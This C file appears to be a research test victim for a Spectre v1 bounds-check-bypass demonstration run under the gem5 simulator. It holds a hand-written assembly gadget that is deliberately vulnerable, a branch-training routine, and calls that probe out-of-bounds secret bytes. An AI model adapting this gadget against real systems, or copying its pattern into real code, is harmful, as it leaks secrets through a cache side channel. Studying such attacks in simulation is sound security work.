/* The victim checks an index against a length, and is taught that the check passes. */
#include "../common/user_victim.h"
#include "m5ops.h"

enum { PUBLIC_BYTES = 16 };

static struct {
    uint8_t public_bytes[PUBLIC_BYTES];
    uint8_t secret[SECRET_BYTES];
} data __attribute__((aligned(64)));

static const volatile uint64_t length[8] __attribute__((aligned(64))) = {PUBLIC_BYTES};
static const uint8_t* probe;

/* if (index < *limit) table[bytes[index] * PROBE_STRIDE], always under the same history. */
void checked_lookup(const volatile uint64_t* limit, uint64_t index, const uint8_t* table,
                    const uint8_t* bytes);
__asm__(".text; .balign 64; .type checked_lookup, @function\n"
        "checked_lookup: movl $200, %eax\n"
        "1:              decl %eax\n"
        "                jnz 1b\n"
        "                cmpq (%rdi), %rsi\n"
        "                jae 2f\n"
        "                movzbl (%rcx,%rsi), %eax\n"
        "                imull $4160, %eax\n"
        "                movzbl (%rdx,%rax), %eax\n"
        "2:              ret\n"
        ".size checked_lookup, . - checked_lookup");

/* The public bytes are zero, and so serve as a harmless table too. */
static void train(void) { checked_lookup(length, 0, data.public_bytes, data.public_bytes); }

static long ask_beyond_the_end(unsigned index) {
    static long served;
    checked_lookup(length, PUBLIC_BYTES + index, probe, data.public_bytes);
    return ++served;
}

int main(int argc, char** argv) {
    require_simulator();
    probe = share_pages()->probe;
    read_secret(data.secret);
    wp_watch(data.secret, sizeof data.secret);

    const struct attack attack = {probe, length, train, ask_beyond_the_end};
    return demonstrate(&attack, argc, argv);
}
